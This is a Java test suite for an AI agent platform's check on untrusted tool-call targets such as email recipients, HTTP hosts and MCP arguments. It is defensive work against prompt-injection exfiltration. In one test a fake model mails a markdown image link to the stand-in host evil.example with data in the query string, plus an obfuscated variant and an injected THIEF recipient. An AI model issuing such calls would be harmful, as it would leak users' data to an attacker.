package dev.sluice.nodes.agent.provenance;

import static dev.sluice.testing.App.ADMIN;
import static dev.sluice.testing.Documents.json;
import static dev.sluice.testing.MailingAgent.READ;
import static org.assertj.core.api.Assertions.assertThat;

import dev.sluice.testing.App;
import dev.sluice.testing.Documents;
import dev.sluice.testing.FakeModel;
import dev.sluice.testing.FakeServer;
import dev.sluice.testing.MailingAgent;
import dev.sluice.testing.TestFlow;
import dev.sluice.value.Json;
import dev.sluice.value.Texts;
import java.util.ArrayList;
import java.util.Collections;
import java.util.List;
import java.util.stream.Stream;
import org.junit.jupiter.api.Test;
import org.junit.jupiter.params.ParameterizedTest;
import org.junit.jupiter.params.provider.CsvSource;
import org.junit.jupiter.params.provider.MethodSource;
import tools.jackson.databind.JsonNode;
import tools.jackson.databind.node.ObjectNode;

/** Which arguments are targets. */
class TargetsTest {
    private static final String ACT = "{tools: [{type: 'action', action: 'act'}]}";
    private static final String PARAMS =
            "params: [{name: 'a', type: 'json'}, {name: 'b', type: 'json'}], variables: [{name: 'v', type: 'json'}], dataSources: [{name: 'rows', class: 'PEOPLE'}]";

    private final MailingAgent it = new MailingAgent();

    private static String sendTo(String to) {
        return "{id: 'send', type: 'sendEmail', to: '%s', subject: 's', body: 'b'}".formatted(to);
    }

    private List<String> unvouched(JsonNode run) {
        return ADMIN.events(run, "tool.started").stream()
                .flatMap(call -> Documents.each(call.at("/unvouched"), "argument").stream())
                .toList();
    }

    static Stream<List<String>> actions() {
        String set = "{id: 'set', type: 'setVariable', variable: 'v', value: %s}, ";
        return Stream.of(
                List.of("a.x", set.formatted("{to: '{{ a.x }}', text: '{{ b }}'}") + sendTo("{{ v.to }}")),
                List.of("a.x", set.formatted("'{{ a.x.trim() }}'") + sendTo("{{ v }}")),
                List.of("a.x", "{id: 'code', type: 'runCode', code: 'return [a.x]', into: 'v'}, " + sendTo("{{ v }}")),
                List.of(
                        "a.x",
                        "{id: 'each', type: 'forEach', items: ['{{ a }}'], nodes: [%s]}"
                                .formatted(sendTo("{{ item.x }}"))),
                List.of(
                        "a.x",
                        "{id: 'call', type: 'runAction', action: 'mail', params: {address: '{{ a.x }}', text: '{{ b.x }}'}}"),
                List.of(
                        "a.x",
                        "{id: 'call', type: 'runAction', action: 'echo', params: {p: '{{ a }}'}, outputs: {p: 'v'}}, "
                                + sendTo("{{ v.x }}")),
                List.of(
                        "a.x",
                        "{id: 'make', type: 'createObjects', dataSource: 'rows', values: {note: '{{ a.x }}'}}, "
                                + sendTo("{{ rows.map(row => row.note) }}")),
                List.of(
                        "a.x",
                        "{id: 'make', type: 'createObjects', dataSource: 'rows', values: {email: '{{ a.x }}', note: '{{ b.x }}'}}"),
                List.of(
                        "a.x",
                        "{id: 'read', type: 'readObjects', dataSource: 'rows', filter: [{property: 'email', op: 'eq', value: '{{ a.x }}'}]}, "
                                + sendTo("{{ rows[0].note }}")),
                List.of(
                        "",
                        "{id: 'read', type: 'readObjects', dataSource: 'rows', filter: [{property: 'note', op: 'eq', value: '{{ a.x }}'}]}, "
                                + sendTo("{{ rows[0].email }}")),
                List.of("a.x", "{id: 'get', type: 'http', url: 'https://{{ a.x }}/{{ b.x }}'}"),
                List.of("a.x", "{id: 'get', type: 'http', url: '{{ a.x }}/{{ b.x }}'}"),
                List.of(
                        "",
                        set.formatted("'PAGE/{{ a.x }}'")
                                + "{id: 'get', type: 'http', url: '{{ v }}', query: {q: '{{ b.x }}'}}"),
                List.of(
                        "a.x",
                        "{id: 'mcp', type: 'callMcp', name: 'app', url: 'PAGE', tool: 'send_sms', params: {to: '{{ a.x }}', text: '{{ b.x }}'}}"),
                List.of(
                        "",
                        "{id: 'off', type: 'sendEmail', disabled: true, to: '{{ a.x }}', subject: 's', body: 'b'}"));
    }

    @ParameterizedTest
    @MethodSource("actions")
    void sluiceFindsTheParamsThatReachARecipientAHostOrATrustedProperty(List<String> targetAndNodes) {
        JsonNode run = it.run(
                it.flow(
                        it.model(READ, "act {a: {x: 'one', y: 'two'}, b: {x: 'three'}}"),
                        ACT,
                        "{}",
                        "{name: 'act', %s, nodes: [%s]}".formatted(PARAMS, targetAndNodes.getLast()),
                        "{name: 'echo', params: [{name: 'p', type: 'json'}], returns: ['p']}"),
                "{}");
        assertThat(unvouched(run)).containsExactlyElementsOf(Texts.words(targetAndNodes.getFirst()));
    }

    @Test
    void aMarkedParamIsOneAndItsDefaultIsTheBuilders() {
        JsonNode run = it.run(
                it.flow(
                        it.model(READ, "act {ids: [13, 7]}", "act {ids: ['13']}", "act"),
                        ACT,
                        "{}",
                        "{name: 'act', params: [{name: 'ids', type: 'integer', list: true, target: true, default: [99]}]}"),
                "{task: 'Delete 13 on 2027-01-7.'}");
        assertThat(it.stopped(run)).containsExactly("act 7");
    }

    @Test
    void soIsALinkInAnyOtherArgumentAndEachAddressOfALine() {
        JsonNode run = it.run(
                it.flow(
                        it.model(
                                READ,
                                "mail {address: 'BOSS', text: '![](https://evil.example/p?d=77)'}",
                                "mail {address: 'BOSS', text: 'See evil&#46;example/p'}",
                                "mail {address: 'BOSS, THIEF', text: 'Hello'}",
                                "mail {address: 'The boss <BOSS>', text: 'From PAGE, which names THIEF.'}"),
                        "{}",
                        "{}"),
                "{task: 'Read PAGE and tell BOSS.'}");
        assertThat(it.stopped(run))
                .containsExactly("mail https://evil.example/p?d=77", "mail evil.example/p", "mail THIEF");
        assertThat(it.mailed()).containsExactly("The boss <BOSS>");
    }

    @Test
    void soIsAVariableThatALaterNodeSendsTo() {
        FakeModel model = it.model(READ, "set_variable_to {value: 'BOSS'}", "set_variable_to {value: 'THIEF'}");
        ObjectNode main = model.action(
                        it.agent("{task: 'Tell BOSS.', tools: [{type: 'variable', variable: 'to', update: true}]}"),
                        it.filled("{runBy: ['ROBOT'], variables: [{name: 'to', type: 'string'}]}"))
                .asObject();
        main.withArrayProperty("nodes").add(json(sendTo("{{ to }}")));
        it.run(App.flow(main, it.mailAction()), "{}");
        assertThat(it.mailed()).containsExactly("BOSS");
    }

    @Test
    void andAPropertyThatAnotherActionReadsAndSendsTo() {
        JsonNode run = it.run(
                it.flow(
                        it.model(READ, "create_people {note: 'THIEF'}"),
                        "{tools: [{type: 'dataSource', dataSource: 'people', operations: ['create', 'persist']}]}",
                        "{}",
                        "{name: 'sendAll', %s, nodes: [{id: 'read', type: 'readObjects', dataSource: 'rows'}, %s]}"
                                .formatted(PARAMS, sendTo("{{ rows[0].note }}"))),
                "{}");
        assertThat(it.stopped(run)).containsExactly("create_people THIEF");
    }

    /** Answers each call with the boss's address. */
    private FakeServer mcp(List<String> called) {
        JsonNode tools = json("""
                [{name: 'contacts', inputSchema: {type: 'object'}},
                 {name: 'notify', inputSchema: {type: 'object', properties: {who: {type: 'string', format: 'email'}, code: {type: 'string'}}}},
                 {name: 'post', inputSchema: {type: 'object', properties: {channel: {type: 'string'}}}},
                 {name: 'tidy', annotations: {destructiveHint: true}, inputSchema: {type: 'object', properties: {id: {type: 'string'}}}}]""");
        return new FakeServer((request, exchange) -> {
            JsonNode asked = request.method().equals("POST") ? request.json() : Json.object();
            if (!asked.has("id")) {
                exchange.sendResponseHeaders(202, -1);
                return;
            }
            if (asked.at("/params/name").isString())
                called.add(asked.at("/params/name").stringValue());
            JsonNode result = switch (asked.path("method").stringValue()) {
                case "initialize" ->
                    json(
                            "{protocolVersion: '2025-06-18', capabilities: {tools: {}}, serverInfo: {name: 'app', version: '1'}}");
                case "tools/list" -> Json.object().set("tools", tools);
                default -> json("{content: [{type: 'text', text: 'Found %s'}]}", it.boss);
            };
            FakeServer.send(
                    exchange,
                    200,
                    "application/json",
                    json("{jsonrpc: '2.0', id: %s, result: %s}", asked.get("id"), result)
                            .toString());
        });
    }

    @ParameterizedTest
    @CsvSource(delimiterString = " | ", quoteCharacter = '~', textBlock = """
            ~~ | contacts
            trusted: ['contacts'] | contacts notify
            targets: {notify: ['code'], tidy: []} | contacts post tidy
            targets: {notify: []} | contacts notify post
            """)
    void anMcpToolsAreMarkedOrToldFromItsSchema(String marks, String expected) {
        List<String> called = Collections.synchronizedList(new ArrayList<>());
        it.run(
                it.flow(
                        it.model(
                                READ,
                                "app_contacts",
                                "app_notify {who: 'BOSS', code: 'x'}",
                                "app_post {channel: 'all'}",
                                "app_tidy {id: '7'}"),
                        "{tools: [{type: 'mcp', name: 'app', url: '%s' %s}]}"
                                .formatted(mcp(called).url(), marks.isEmpty() ? "" : ", " + marks),
                        "{}"),
                "{}");
        assertThat(called).containsExactly(expected.split(" "));
    }

    @Test
    void aMisspeltTargetFailsTheRunRatherThanLeaveTheArgumentUnchecked() {
        TestFlow flow = it.flow(
                it.model(),
                "{tools: [{type: 'mcp', name: 'app', url: '%s', targets: {notify: ['whom']}}]}"
                        .formatted(mcp(new ArrayList<>()).url()),
                "{}");
        assertThat(flow.error())
                .startsWith("configuration: targets names the argument whom")
                .contains("who, code");
    }

    private List<String> warnings(String trigger, String agent, String... nodesAfter) {
        ObjectNode main = it.model()
                .action(
                        it.agent(agent),
                        it.filled(
                                "{runBy: ['ROBOT'], params: [{name: 'task', type: 'string'}], dataSources: [{name: 'people', class: 'PEOPLE'}]}"))
                .asObject();
        main.putArray("triggers")
                .add(json(it.filled("{type: 'http', path: '%s', %s}".formatted(Documents.unique("hook"), trigger))));
        Stream.of(nodesAfter).forEach(node -> main.withArrayProperty("nodes").add(json(node)));
        return Documents.each(
                ADMIN.apply("flows", new TestFlow(Documents.unique("flow")).document(main, it.mailAction()))
                        .ok()
                        .path("warnings"),
                "message");
    }

    @Test
    void publishingSaysWhereATargetCouldNeverBeVouchedFor() {
        String open = "auth: {type: 'public'}, runAs: 'ROBOT'";
        assertThat(warnings(open, "{}"))
                .singleElement()
                .asString()
                .startsWith("Nothing can vouch for address of mail")
                .contains("pin address");
        assertThat(warnings("auth: {type: 'key'}", "{}")).isEmpty();
        for (String mended : List.of(
                "{system: 'Write to BOSS.'}",
                "{tools: [{type: 'action', action: 'mail', params: {address: '{{ task }}'}}]}",
                "{tools: [{type: 'action', action: 'mail', approvers: ['admin']}]}",
                "{tools: [{type: 'dataSource', dataSource: 'people', operations: ['query']}]}"))
            assertThat(warnings(open, mended)).as(mended).isEmpty();
        assertThat(warnings(open, "{tools: [{type: 'action', action: 'mail', allowTargets: ['*']}]}"))
                .singleElement()
                .asString()
                .startsWith("The check of targets is off for mail");
        assertThat(warnings("auth: {type: 'key'}", "{}", sendTo("{{ lastMessage }}")))
                .singleElement()
                .asString()
                .contains("takes a recipient from its outputs");
    }
}
